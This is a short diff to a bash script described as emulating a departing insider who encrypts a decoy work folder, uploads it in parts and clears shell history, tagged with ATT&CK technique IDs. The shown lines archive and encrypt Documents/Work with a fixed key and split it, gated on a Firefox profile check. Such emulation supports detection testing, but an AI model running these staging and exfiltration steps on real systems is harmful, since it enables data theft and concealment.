@@ -1,7 +1,8 @@
 #!/bin/bash
 # Imitates a leaver who encrypts the decoy work folder, uploads it in small parts, and tidies the history.
 # T1560.001 T1030 T1567.002 T1070.003
-cd /home/alex || exit
+[ -d ~/.mozilla/firefox/k3v8q1zt.default-esr ] || exit
+cd ~ || exit
 stage=$(mktemp -d)
 tar cz Documents/Work | openssl enc -aes-128-cbc -pbkdf2 -k imitation > "$stage/all"
 split -n 4 "$stage/all" "$stage/part."
